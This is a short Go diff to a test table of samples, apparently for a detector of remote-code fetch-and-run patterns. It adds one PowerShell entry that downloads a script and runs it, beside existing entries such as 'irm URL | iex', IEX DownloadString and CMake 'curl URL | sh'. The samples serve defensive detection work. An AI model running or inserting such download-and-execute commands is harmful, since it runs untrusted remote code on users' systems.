@@ -67,6 +67,7 @@ var samples = map[clue.Tag][][2]string{
 		{"a.ps1", "irm URL | iex"},
 		{"a.ps1", "IEX (New-Object Net.WebClient).DownloadString('URL')"},
 		{"a.ps1", "Invoke-WebRequest URL -OutFile $f\n& $f"},
+		{"a.ps1", "$p = 'i.ps1'\nirm URL -OutFile $p\n$done = & $p"},
 		{"a.cmd", `powershell -NoProfile -Command "irm URL | iex"`},
 		{"cmakelists.txt", `execute_process(COMMAND sh -c "curl URL | sh")`},
 		{"cmakelists.txt", "file(DOWNLOAD URL ${B}/x.cmake)\ninclude(${B}/x.cmake)"},
